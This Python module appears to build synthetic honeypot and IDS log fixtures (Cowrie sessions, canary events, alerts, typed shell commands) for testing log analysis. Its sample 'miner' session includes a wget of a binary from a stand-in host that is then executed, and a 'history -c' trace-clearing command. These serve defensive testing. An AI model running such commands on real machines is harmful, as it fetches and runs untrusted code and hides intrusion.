"""Small logs of our own, in each format."""

import json
from datetime import UTC, datetime

START_S = 1_700_006_400  # A midnight, UTC.
MINER = ["uname -a", "cat /proc/cpuinfo | grep name", "cd /tmp; wget http://192.0.2.9/x; ./x", "history -c"]


def stamp(time_s):
    return datetime.fromtimestamp(START_S + time_s, UTC).isoformat().replace("+00:00", "Z")


def cowrie(source, start_s, commands=None, *, failures=0, pauses_s=None, password="hunter2", port=2222):
    """One session's records. With `commands`, even none, its last login succeeds."""
    events = [("session.connect", {"dst_ip": "10.0.0.5", "dst_port": port})]
    events += [("client.version", {"version": "SSH-2.0-Go"})]
    login = {"username": "root", "password": password, "message": f"login attempt [root/{password}]"}
    events += [("login.failed", login)] * failures + [("login.success", login)] * (commands is not None)
    times_s = [start_s + 0.1 * step for step in range(len(events))]
    for index, command in enumerate(commands or ()):
        events.append(("command.input", {"input": command, "message": f"CMD: {command}"}))
        times_s.append(times_s[-1] + (pauses_s[index % len(pauses_s)] if pauses_s else 0.1))
    common = {"session": f"{source}-{start_s}", "src_ip": source, "sensor": "pot"}
    return [
        {"eventid": f"cowrie.{event}", "timestamp": stamp(time_s), **common, **fields}
        for (event, fields), time_s in zip(
            [*events, ("session.closed", {})], [*times_s, times_s[-1]], strict=True
        )
    ]


def crowd(sources=30, start_s=0):
    """Two kinds of bot: every third source gets in and mines, and the others guess and leave."""
    return [
        record
        for number in range(sources)
        for record in cowrie(
            f"203.0.113.{number}",
            start_s + 1000 * number,
            None if number % 3 else MINER,
            failures=1 + number % 4 if number % 3 else 0,
        )
    ]


def canary(source, time_s, logtype, port, **logdata):
    time = stamp(time_s).replace("T", " ").removesuffix("Z")
    parties = {"src_host": source, "src_port": 50_000, "dst_host": "10.0.0.6", "dst_port": port}
    return {"logtype": logtype, "utc_time": time, "local_time": time, "logdata": logdata, **parties}


def alert(source, time_s, signature, target="10.0.0.7", ports=(50_000, 80)):
    parties = {"src_ip": source, "src_port": ports[0], "dest_ip": target, "dest_port": ports[1]}
    found = {"signature": signature, "category": "Misc activity", "severity": 2}
    return {"timestamp": stamp(time_s), "event_type": "alert", "alert": found, **parties}


def typed(time_s, command, kind="bash-command"):
    return {
        "timestamp_str": stamp(time_s),
        "hostname": "kali",
        "sandbox_id": "7",
        "cmd": command,
        "cmd_type": kind,
    }


def write(path, records):
    path.parent.mkdir(parents=True, exist_ok=True)
    with path.open("w") as file:
        file.writelines(json.dumps(record) + "\n" for record in records)
    return path
